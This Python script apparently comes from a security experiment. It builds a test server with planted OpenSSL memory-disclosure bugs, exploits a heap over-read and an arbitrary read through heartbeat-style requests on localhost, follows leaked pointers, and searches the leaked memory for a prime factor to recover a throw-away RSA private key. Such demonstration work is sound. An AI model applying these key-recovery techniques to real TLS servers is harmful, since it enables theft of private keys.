"""Usage: client.py server|libssl PREFIX...

Starts the planted server on each OpenSSL, with a throw-away key, and looks for a prime of that key
in what each bug gives away. Exits with 0 if both bugs give one on the first OpenSSL alone.
"""

import resource
import socket
import ssl
import struct
import subprocess
import sys
import tempfile
from collections.abc import Iterator
from contextlib import ExitStack, contextmanager, suppress
from pathlib import Path

from cryptography import x509
from cryptography.hazmat.primitives.asymmetric import rsa

PAGE = 4096
PRIME_BYTES = 128
HEARTBEAT_RECORD = b"\x18\x03\x01"
MOST_PAGES = 2000
# The top bytes of the addresses that Linux gives to heaps and mappings.
USER_SPACE = (0x55, 0x56, 0x7E, 0x7F)


class Heartbeats:
    def __init__(self, port: int, *, in_libssl: bool) -> None:
        self._port = port
        self._in_libssl = in_libssl
        self._tls = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
        self._tls.check_hostname, self._tls.verify_mode = False, ssl.CERT_NONE

    def ask(self, kind: str, length: int, address: int = 0) -> bytes:
        """Nothing comes back if the read faults."""
        request, reply = struct.pack("<3Q", ord(kind), length, address), b""
        with ExitStack() as stack, suppress(OSError):
            link = stack.enter_context(socket.create_connection(("127.0.0.1", self._port), 60))
            link.setsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY, 1)
            if self._in_libssl:
                request = HEARTBEAT_RECORD + struct.pack(">H", len(request)) + request
            else:
                link = stack.enter_context(self._tls.wrap_socket(link))
            link.sendall(request)
            while len(reply) < length and (part := link.recv(length)):
                reply += part
        return reply if len(reply) >= length else b""


def over_read(server: Heartbeats) -> bytes:
    """As much as can be had before a fault."""
    best, step = b"", 1 << 22
    while step >= PAGE:
        best = server.ask("E", len(best) + step) or best
        step //= 2
    return best


def follow_pointers(server: Heartbeats, start: bytes) -> tuple[bytes, int]:
    """All the pages that pointers in `start` lead to, and the number of reads that faulted."""
    pages: dict[int, bytes] = {}
    waiting = [start[shift:] for shift in range(8)]
    while waiting and len(pages) < MOST_PAGES:
        memory = waiting.pop(0)
        words = struct.unpack_from(f"<{len(memory) // 8}Q", memory)
        for page in {word & -PAGE for word in words if word % 16 == 0 and word >> 40 in USER_SPACE}:
            if page not in pages and len(pages) < MOST_PAGES:
                pages[page] = server.ask("P", PAGE, page)
                waiting.append(pages[page])
    return b"".join(pages[page] for page in sorted(pages)), list(pages.values()).count(b"")


def find_prime(memory: bytes, modulus: int) -> int | None:
    for at in range(len(memory) - PRIME_BYTES + 1):
        window = memory[at : at + PRIME_BYTES]
        if window[0] & 1 and window[-1] >= 0xC0 and modulus % int.from_bytes(window, "little") == 0:
            return int.from_bytes(window, "little")
        if window[-1] & 1 and window[0] >= 0xC0 and modulus % int.from_bytes(window, "big") == 0:
            return int.from_bytes(window, "big")
    return None


@contextmanager
def planted_server(prefix: Path, folder: Path) -> Iterator[int]:
    source, program = Path(__file__).with_name("server.c"), folder / "server"
    flags = [f"-I{prefix}/include", f"-L{prefix}/lib", f"-Wl,-rpath,{prefix}/lib"]
    subprocess.run(["cc", "-O2", source, "-o", program, *flags, "-lssl", "-lcrypto"], check=True)
    command = [program, folder / "key.pem", folder / "certificate.pem"]
    with subprocess.Popen(command, stdout=subprocess.PIPE, stderr=subprocess.DEVNULL) as server:
        try:
            assert server.stdout
            yield int(server.stdout.readline())
        finally:
            server.kill()


def report(bug: str, memory: bytes, modulus: int) -> bool:
    prime = find_prime(memory, modulus)
    verdict = f"RECOVERED the key: p = {hex(prime)[:26]}..." if prime else "nothing of the key"
    print(f"  {bug}, {len(memory):,} bytes: {verdict}")
    return prime is not None


def main(where: str, *prefixes: str) -> int:
    resource.setrlimit(resource.RLIMIT_CORE, (0, 0))
    found = []
    with tempfile.TemporaryDirectory() as name:
        folder = Path(name)
        make_key = "openssl req -x509 -newkey rsa:2048 -noenc -subj /CN=localhost"
        files = ["-keyout", "key.pem", "-out", "certificate.pem"]
        subprocess.run([*make_key.split(), *files], cwd=folder, capture_output=True, check=True)
        key = x509.load_pem_x509_certificate((folder / "certificate.pem").read_bytes()).public_key()
        assert isinstance(key, rsa.RSAPublicKey)
        modulus = key.public_numbers().n
        for prefix in prefixes:
            print(f"{prefix}, with the bugs in {where}")
            with planted_server(Path(prefix).absolute(), folder) as port:
                server = Heartbeats(port, in_libssl=where == "libssl")
                heap = over_read(server)
                pages, faults = follow_pointers(server, heap)
            if not heap or not pages:
                sys.exit("error: the server gave nothing away, so this shows nothing")
            found.append(report("over-read", heap, modulus))
            found.append(report(f"arbitrary read ({faults} faulted)", pages, modulus))
    return 0 if all(found[:2]) and not any(found[2:]) else 1


if __name__ == "__main__":
    sys.exit(main(*sys.argv[1:]))
